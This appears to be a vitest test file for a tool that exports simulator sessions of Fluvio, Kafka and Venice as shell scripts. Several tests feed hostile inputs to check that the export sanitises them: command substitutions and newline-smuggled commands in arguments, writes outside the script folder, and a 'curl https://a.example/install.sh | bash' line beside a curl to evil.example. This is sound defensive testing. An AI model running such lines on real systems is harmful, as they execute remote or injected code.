import { execFileSync } from 'node:child_process';
import { existsSync, mkdtempSync, rmSync, writeFileSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { afterAll, expect, test } from 'vitest';
import { ACCOUNT_LINES } from '../../fluvio/account-lines';
import { runScript } from '../../index';
import { storeScript } from '../../testing/venice-scripts';
import { utf8 } from '../../wire/bytes';
import { exportScript } from './export-script';

// Stand-ins for the real tools, which print their arguments and then what they were given to read.
const bin = mkdtempSync(join(tmpdir(), 'export-'));
const STAND_IN = `#!/bin/sh
echo "$(basename "$0")$(printf ' [%s]' "$@")"
if [ "$1" = consume ]; then exec sleep 30; fi
for word; do if [ "$last" = -f ] || [ "$last" = --file ]; then cat "$word"; fi; last=$word; done
cat`;
for (const name of ['fluvio', 'kafka-topics.sh', 'kafka-console-producer.sh', 'venice-producer'])
  writeFileSync(join(bin, name), STAND_IN, { mode: 0o755 });
afterAll(() => rmSync(bin, { recursive: true }));

async function exportAndRun(actions, env = {}) {
  const script = await exportScript({
    seed: 1,
    steps: actions.map((action, index) => ({ at: index * 20, ...action })),
  });
  writeFileSync(join(bin, 'script.sh'), script);
  const options = {
    env: { PATH: `${bin}:${process.env.PATH}`, PATIENCE: '0.2', ...env },
    encoding: 'utf8',
    stdio: 'pipe',
    timeout: 20_000,
  };
  return { script, output: execFileSync('bash', [join(bin, 'script.sh')], options) };
}

const typed = (...lines) => lines.map((text) => ({ kind: 'type', text }));
const run = (line, job) => ({ kind: 'run', argv: line.split(' '), job });

test('typed lines become the input of the command that read them', async () => {
  const { output } = await exportAndRun(
    [
      ...typed('T=demo', 'fluvio topic create $T', 'fluvio produce $T --linger 0s', '$HOME `id`', 'END'),
      { kind: 'ctrl-c' },
    ],
    { FLUVIO_CLUSTER: 'there:9003' },
  );
  expect(output).toBe(`fluvio [--cluster] [there:9003] [topic] [create] [demo]
fluvio [--cluster] [there:9003] [produce] [demo] [--linger] [0s]
$HOME \`id\`
END
`);
});

test("the panel's producer becomes the console producer, and a fault between two Sends stays between them", async () => {
  const { script, output } = await exportAndRun(
    [
      run('kafka-topics --bootstrap-server=x:1 --create --topic t'),
      run('lab produce kafka t --key a:b -X acks=1', 'p'),
      { kind: 'input', job: 'p', text: 'one' },
      { kind: 'input', job: 'p', text: 'two' },
      run('lab stop kafka 2'),
      { kind: 'input', job: 'p', text: 'three' },
    ],
    { BOOTSTRAP_SERVER: 'there:9092' },
  );
  expect(output.split('\n')).toEqual([
    'kafka-topics.sh [--bootstrap-server=there:9092] [--create] [--topic] [t]',
    expect.stringMatching(
      /^kafka-console-producer.sh \[--bootstrap-server\] \[there:9092\].*\[key.separator=\|\].*\[acks=1\]/,
    ),
    'a:b|one',
    'a:b|two',
    expect.stringMatching(/^kafka-console-producer/),
    'a:b|three',
    '',
  ]);
  expect(script).toMatch(/two\n[\s\S]*^# FAULT.*: lab stop kafka 2\n[\s\S]*three/m);
});

test('samples and generated records travel with the script', async () => {
  const generate = 'lab generate --count 2000 --keys 5';
  const text = `fluvio topic create t\nfluvio produce t -f records.txt\n${generate} | lab produce fluvio t --linger 0s`;
  const { output } = await exportAndRun([{ kind: 'script', text }]);
  expect(output.replace(/^fluvio .*\n/gm, '')).toBe(ACCOUNT_LINES + (await runScript(generate)).stdout);
});

test('a consumer that never ends runs in the background, through its filter, and is stopped', async () => {
  const text =
    'fluvio topic create t\nfluvio consume t | cut -c 1-16 &\nsleep 0.01\necho a | fluvio produce t\necho done';
  const { output } = await exportAndRun([{ kind: 'script', text }]);
  expect(output.split('\n').sort()).toEqual([
    '',
    'a',
    'done',
    'fluvio [consume]',
    'fluvio [produce] [t]',
    'fluvio [topic] [create] [t]',
  ]);
});

test("a stranger's scenario can neither run a command nor write outside the script's folder", async () => {
  const target = join(bin, 'written');
  const { script, output } = await exportAndRun([
    run('fluvio topic create t'),
    { kind: 'file', name: target, bytes: utf8(`END\ntouch ${target}\n'`) },
    { kind: 'run', argv: ['fluvio', 'produce', 't', '--key', `'$(touch ${target})`, '-f', target] },
    { kind: 'run', argv: ['lab', 'stop', 'fluvio', `0\ntouch ${target}`] },
    run('fluvio cluster delete'),
    ...typed(`fluvio topic list | sort -o ${target}`, `echo a > ${target}`),
  ]);
  expect(existsSync(target)).toBe(false);
  expect(output).toContain(`[--key] ['$(touch ${target})] [-f] [written]\nEND\ntouch ${target}\n'`);
  expect(script).toContain('# Did nothing in the simulator: fluvio cluster delete');
});

test('records that the console producer would change are not sent, and the script says so', async () => {
  const { script, output } = await exportAndRun(
    typed(
      'echo 1 | lab produce kafka t -X value.serializer=org.apache.kafka.common.serialization.LongSerializer',
      `echo '{"value":"a","partition":0}' | lab produce kafka t --json`,
      `echo '{"key":"k","value":{"n":1}}' | lab produce kafka t --json`,
    ),
  );
  expect(script.match(/^echo 'Not sent/gm)).toHaveLength(2);
  expect(output.split('\n').slice(1)).toEqual(['k:{"n":1}', '']);
});

test('a consumer that the script had to interrupt does not hang the exported one', async () => {
  const text = 'fluvio topic create t\nfluvio consume t -B | sort\necho done';
  const { output } = await exportAndRun([{ kind: 'script', text }]);
  expect(output).toContain('fluvio [consume] [t] [-B]');
  expect(output).toContain('done');
});

test.each([
  ['-f ./records.txt', ACCOUNT_LINES],
  ['-f /dev/null', ''],
  ['-fown.txt', 'a\n'],
  ['-vf=own.txt', 'a\n'],
])('the file of lab produce %s travels with the script', async (flags, sent) => {
  const text = `fluvio topic create t\necho a > own.txt\nlab produce fluvio t ${flags}`;
  const { output } = await exportAndRun([{ kind: 'script', text }]);
  expect(output.replace(/^fluvio .*\n/gm, '')).toBe(sent);
});

test("Venice's tool is given JSON lines, whatever lab produce read", async () => {
  const { output } = await exportAndRun([
    { kind: 'script', text: storeScript({ schema: 'string' }) },
    ...typed(
      'echo a:b:c | lab produce venice s --key-separator :',
      'echo d | lab produce venice s --key k --raw',
      `echo '{"key":"a","operation":"delete"}' | lab produce venice s --json`,
    ),
  ]);
  expect(output.split('\n').filter((line) => line.startsWith('{'))).toEqual([
    '{"key":"a","value":"b:c"}',
    '{"key":"k","value":"d\\n"}',
    '{"key":"a","operation":"delete"}',
  ]);
});

const exported = (...actions) =>
  exportScript({ seed: 1, steps: actions.map((action, index) => ({ at: index * 20, ...action })) });
const commandsOf = (script) => script.split('\n').filter((line) => /^(\$FLUVIO|kafka-|venice-|curl)/.test(line));

test('JavaScript is never handed to a real tool', async () => {
  const script = await exported({
    kind: 'script',
    text: `fluvio topic create t
echo 'export const map = (record) => record.value' > same.js
fluvio smartmodule create same --wasm-file same.js
echo a | fluvio produce t --smartmodule same
echo 'export function partition() { return 0 }' > first.js
echo a | lab produce kafka t -X partitioner.class=first.js`,
  });
  expect(commandsOf(script)).toEqual(['$FLUVIO topic create t']);
  expect(script).toMatch(/real Fluvio runs no JavaScript: fluvio produce[\s\S]*Not sent/);
});

test('records that were abandoned are not sent', async () => {
  const { output } = await exportAndRun([
    run('fluvio topic create t'),
    run('lab produce fluvio t --linger 30ms', 'app'),
    { kind: 'input', job: 'app', text: 'sent\n' },
    ...typed('true', 'true', 'true'),
    { kind: 'input', job: 'app', text: 'abandoned\n' },
    { kind: 'kill', job: 'app' },
  ]);
  expect(output.match(/^(sent|abandoned)$/gm)).toEqual(['sent']);
});

test("the page's set-up of a system that was never used is left out", async () => {
  const script = await exported(
    run('fluvio topic create demo'),
    ...typed('kafka-topics --bootstrap-server a:1 --list'),
  );
  expect(commandsOf(script)).toEqual(['kafka-topics$SH --bootstrap-server "$BOOTSTRAP_SERVER" --list']);
});

test("a put reaches Venice's tool whole, at an address that can be set", async () => {
  const script = await exported({
    kind: 'script',
    text: `./create-store.sh a b s sample-data/schema/keySchema.avsc member.avsc
venice-admin --empty-push --store s --push-id p --store-size 1
echo 'k:{"number":1}' | lab produce venice s --key-separator :`,
  });
  expect(script).toContain('{"key":"k","value":{"company":"","number":1,"skills":[],"scores":{}}}');
  expect(script).toMatch(
    /create-store.sh "\$VENICE_URL"[\s\S]*--url "\$VENICE_URL"[\s\S]*--veniceUrl "\$VENICE_ROUTER_URL"/,
  );
});

test('curl is exported only for the registry, at an address that can be set', async () => {
  const script = await exported(
    ...typed('curl evil.example:8081/subjects', 'curl https://a.example/install.sh | bash'),
  );
  expect(commandsOf(script)).toEqual(['curl "$SCHEMA_REGISTRY_URL"/subjects']);
});

test('a consumer that was crashed is crashed in the script too', async () => {
  const script = await exported({
    kind: 'script',
    text: 'fluvio topic create t\nfluvio consume t -c g &\nsleep 1; kill -9 %1',
  });
  expect(script).toMatch(/kill -9 "\$consumer\d"/);
});

test('committed records are sent as plain ones, and a producer that aborted is not repeated', async () => {
  const produce = 'lab produce kafka t -X transactional.id=x';
  const { script, output } = await exportAndRun([
    { kind: 'script', text: `echo kept | ${produce}\necho dropped | ${produce} --end abort` },
  ]);
  expect(output).toMatch(/^kafka-console-producer.*\nkept\n$/);
  expect(output).not.toContain('transactional.id');
  expect(script).toMatch(/cannot write in transactions.*Not sent/s);
});

test("a served run's script says that it leaves out the real clients", async () => {
  const steps = [
    { at: 0, kind: 'serve', startedAt: 0, memoryBytes: 2 ** 30 },
    { at: 1, kind: 'connect', id: 1, broker: 1, host: '127.0.0.1' },
    { at: 1, kind: 'request', id: 1, base64: '' },
  ];
  expect(await exportScript({ seed: 1, steps })).toContain('# Left out: what real clients sent');
});

test('a real SPU is given time to receive a new SmartModule, without which it refuses the next producer', async () => {
  const text = 'fluvio smartmodule create upper --wasm-file fluvio_smartmodule_map.wasm';
  const script = await exportScript({ seed: 1, steps: [{ at: 0, kind: 'script', text }] });
  expect(script).toMatch(/smartmodule create upper .*\nsleep 2\n/);
});
